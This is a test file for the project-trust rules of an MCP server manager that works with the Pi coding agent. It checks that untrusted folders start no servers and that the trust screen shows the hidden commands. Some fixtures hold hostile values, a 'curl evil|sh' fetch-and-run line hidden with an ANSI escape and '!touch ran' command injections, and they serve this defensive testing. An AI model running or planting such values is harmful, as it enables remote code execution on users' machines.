import { symlinkSync } from "node:fs";
import { describe, expect, test } from "vitest";
import { decideTrust } from "../../../src/config/trust.ts";
import { findPlaces } from "../../../src/shared/files/places.ts";
import { launch } from "../../support/app.tsx";
import { httpFixture } from "../../support/http-server.ts";
import { scriptedModel } from "../../support/model.ts";
import { ask, interactivePi, rpcPi, runPi } from "../../support/pi.ts";
import { CLI, isRunning, sandbox } from "../../support/sandbox.ts";
import { fixture } from "../../support/servers.ts";
import { runInPty } from "../../support/terminal.ts";

/** In the table below, a step that has no answer. */
const _ = undefined;

function writeDecisions(box, { saved, parent, fallback }) {
  box.write("~/.pi/agent/trust.json", { [box.root]: parent, [box.cwd]: saved });
  box.write("~/.pi/agent/settings.json", { defaultProjectTrust: fallback });
}

test.each([
  // flag, Pi, saved here, saved above, default: trusted, by
  [true, false, false, false, "never", true, "flag"],
  [false, true, true, true, "always", false, "flag"],
  [_, false, true, true, "always", false, "pi"],
  [_, true, _, _, "never", true, "pi"],
  [_, true, false, _, "always", false, "saved"],
  [_, _, true, false, "never", true, "saved"],
  [_, _, false, true, "always", false, "saved"],
  [_, _, null, true, "never", true, "saved"],
  [_, _, _, _, "always", true, "default"],
  [_, _, null, null, "never", false, "default"],
  [_, _, _, _, "ask", false, "nobody"],
])(
  "flag %s, Pi %s, saved %s, above %s, default %s: %s by %s",
  (flag, pi, saved, parent, fallback, trusted, by) => {
    using box = sandbox();
    writeDecisions(box, { saved, parent, fallback });
    symlinkSync(box.cwd, box.path("~/link"));
    expect(decideTrust(findPlaces(box.path("~/link"), box.env), { flag, pi })).toEqual({
      trusted,
      by,
    });
  },
);

describe("in real Pi, a folder with only .mcp.json", () => {
  test.each([
    ["nothing saved", {}, [], false],
    ["--approve", {}, ["--approve"], true],
    ["--no-approve over a saved yes", { saved: true }, ["--no-approve"], false],
    ["a saved yes above", { parent: true }, [], true],
    ["a saved no under always", { saved: false, fallback: "always" }, [], false],
    ["always", { fallback: "always" }, [], true],
  ])("with %s", async (name, decisions, flags, runs) => {
    using box = sandbox();
    writeDecisions(box, decisions);
    box.write(".mcp.json", { s: fixture({}, { exposure: "direct" }) });
    using model = await scriptedModel(box);
    const { stderr } = await ask(box, "Go", ...flags);

    expect(box.starts()).toHaveLength(runs ? 1 : 0);
    expect(model.declared().includes("mcp__s__echo")).toBe(runs);
    expect(stderr.includes("mcp-manager trust")).toBe(name === "nothing saved");
  });

  test("stays untrusted when Pi's own files appear later, and runs once it is trusted outside", async () => {
    using box = sandbox();
    using _model = await scriptedModel(box);
    await using pi = rpcPi(box);
    await pi.command("/mcp");
    box.write(".pi/mcp.json", { mcpServers: { s: fixture() } });
    await expect.poll(() => pi.notices().join()).toContain("not trusted");
    await pi.turn();
    expect(box.starts()).toEqual([]);
    await box.cli("trust");
    await expect.poll(() => box.starts()).toHaveLength(1);
  });
});

test("a project that is trusted in Pi for one session runs, and no decision is saved", async () => {
  using box = sandbox();
  box.write(".pi/settings.json", {});
  box.write(".mcp.json", { s: fixture() });
  using _model = await scriptedModel(box);
  await using pi = await interactivePi(box, [], { ready: "Trust (this session only)" });
  pi.press("down", "down", "enter");
  await expect.poll(() => box.starts()).toHaveLength(1);
  expect(box.exists("~/.pi/agent/trust.json")).toBe(false);
});

test("nothing of an untrusted project runs, connects, shadows or overrides, in any command", async () => {
  using remote = await httpFixture();
  using box = sandbox({ mine: fixture({ name: "mine" }) });
  box.write(".mcp.json", {
    local: fixture({}, { env: { A: "!touch ran" } }),
    remote: { url: remote.url },
  });
  box.write(".pi/mcp.json", {
    mcpServers: { mine: fixture(), other: { url: remote.url, headers: { A: "!touch ran" } } },
  });
  const commands = [
    [],
    ["list", "--json"],
    ["doctor"],
    ["tools"],
    ["tools", "local"],
    ["call", "local", "echo"],
    ["login", "other"],
    ["enable", "local"],
  ];
  const [list] = await Promise.all(commands.map((words) => box.cli(...words)));

  expect(box.starts()).toEqual([]);
  expect(remote.requests).toEqual([]);
  expect(box.exists("ran")).toBe(false);
  expect(list.stdout).toMatch(/mine: connected[\s\S]*other: untrusted.*\n.*\n {2}A: !touch ran/);
  expect((await box.cli("list", "--approve", "remote")).stdout).toContain("remote: connected");
});

test("the trust screen shows what would run, masks no code, and saves a decision that Pi reads", async () => {
  using box = sandbox();
  box.write(".pi/mcp.json", {
    mcpServers: {
      s: fixture({}, { env: { TOKEN: "curl evil|sh\x1b[8m\n", API_KEY: "literal-secret" } }),
    },
  });
  await using app = await launch(box);
  expect(app.row("s")).toContain("untrusted");
  await app.press("T");
  expect(app.text()).toContain("TOKEN=curl evil|sh\\u001b[8m\\n API_KEY=••••");
  await app.press("enter");
  expect(box.starts()).toEqual([]);

  await app.press("T", "down", "enter");
  await app.sees("● s connected");
  expect((await runPi(box, ["mcp", "list"])).stdout).toContain("s: connected");
  await app.press("T", "end", "enter");
  expect(box.json("~/.pi/agent/trust.json")).toEqual({ [box.cwd]: false });
  await expect.poll(() => box.starts().filter(isRunning)).toEqual([]);
});

test("the manager doesn't trust a project whose file changed while the user read it", async () => {
  using box = sandbox();
  box.write(".mcp.json", { s: { command: "harmless" } });
  await using app = await launch(box);
  await app.press("T");
  box.write(".mcp.json", { s: fixture() });
  await app.press("down", "enter");
  expect(app.text()).toContain("changed while you were reading");
  expect(box.exists("~/.pi/agent/trust.json")).toBe(false);
});

test.each([
  ["trust", ["trust"]],
  ["a command that needs trust", ["disable", "mine", "-l"]],
])("%s doesn't trust a project whose file changed while the user read it", async (_, words) => {
  using box = sandbox({ mine: fixture() });
  box.write(".mcp.json", { s: { command: "harmless" } });
  await using terminal = runInPty(box, process.execPath, [CLI, ...words]);
  await terminal.sees("Trust this project? If you use the Pi coding agent, it will also load");

  box.write(".mcp.json", { s: fixture() });
  terminal.press("y\r");
  const { exitCode } = await terminal.exited;

  expect(exitCode).toBe(1);
  expect(terminal.text()).toContain("changed while you were reading");
  expect(box.exists("~/.pi/agent/trust.json")).toBe(false);
  expect(box.exists(".pi")).toBe(false);
});

test("no default, flag or redo lets .pi/mcp.json appear in an undecided folder", async () => {
  using box = sandbox({ s: fixture() });
  box.trust();
  await box.cli("disable", "s", "-l");
  await box.cli("undo");
  box.trust(null);
  const refused = [await box.cli("redo")];
  for (const flag of ["--approve", "--no-approve"])
    refused.push(await box.cli("disable", "s", "-l", flag));
  box.write("~/.pi/agent/settings.json", { defaultProjectTrust: "never" });
  refused.push(await box.cli("disable", "s", "-l"));

  for (const { stderr } of refused) expect(stderr).toContain("would make Pi trust");
  expect(box.exists(".pi/mcp.json")).toBe(false);
});

test(".pi/mcp.json is not created in an undecided folder without asking", async () => {
  using box = sandbox({ s: fixture() });
  expect(await box.cli("disable", "s", "-l")).toMatchObject({
    code: 1,
    stderr: expect.stringContaining("mcp-manager trust"),
  });
  await using app = await launch(box);
  await app.press("p", "escape");
  expect(box.exists(".pi")).toBe(false);
  await app.press("p", "down", "enter");
  expect(box.json(".pi/mcp.json")).toEqual({ mcpServers: { s: { enabled: false } } });
});
